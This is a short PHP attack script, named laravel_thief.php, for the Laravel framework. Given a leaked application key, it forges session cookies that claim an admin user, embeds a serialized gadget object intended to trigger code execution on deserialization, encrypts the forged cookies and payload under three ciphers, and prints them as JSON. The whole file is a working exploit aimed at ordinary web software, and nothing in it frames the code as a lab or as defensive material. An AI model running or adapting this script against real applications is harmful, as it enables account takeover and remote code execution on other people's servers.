<?php
// With only a key, makes an admin's session and a payload that runs code. It prints them as JSON,
// as plain text and under each encrypter. Usage: laravel_thief.php KEY
use Illuminate\Cookie\CookieValuePrefix;

require 'Illuminate/autoload.php';
require 'app/Encryption/EtsEncrypter.php';

$key = $argv[1];
$id = str_repeat('a', 40);
$gadget = 'O:6:"Gadget":0:{}';
$session = json_encode(['data' => 'a:2:{s:4:"user";s:5:"admin";i:0;' . $gadget . '}', 'expires' => time() + 600]);
$texts = ['session' => CookieValuePrefix::create('session', $key) . $id, $id => CookieValuePrefix::create($id, $key) . $session];

$forged = ['plain' => ['cookies' => $texts, 'payload' => $gadget]];
foreach (['AES-256-CBC', 'AES-256-GCM', 'ets-sha256-gcm'] as $cipher) {
    $encrypter = $cipher[0] === 'e' ? new App\Encryption\EtsEncrypter($key, [], $cipher) : new Illuminate\Encryption\Encrypter($key, $cipher);
    $forged[$cipher] = [
        'cookies' => array_map(fn ($text) => $encrypter->encrypt($text, false), $texts),
        'payload' => $encrypter->encrypt(unserialize($gadget)),
    ];
}
echo json_encode($forged);
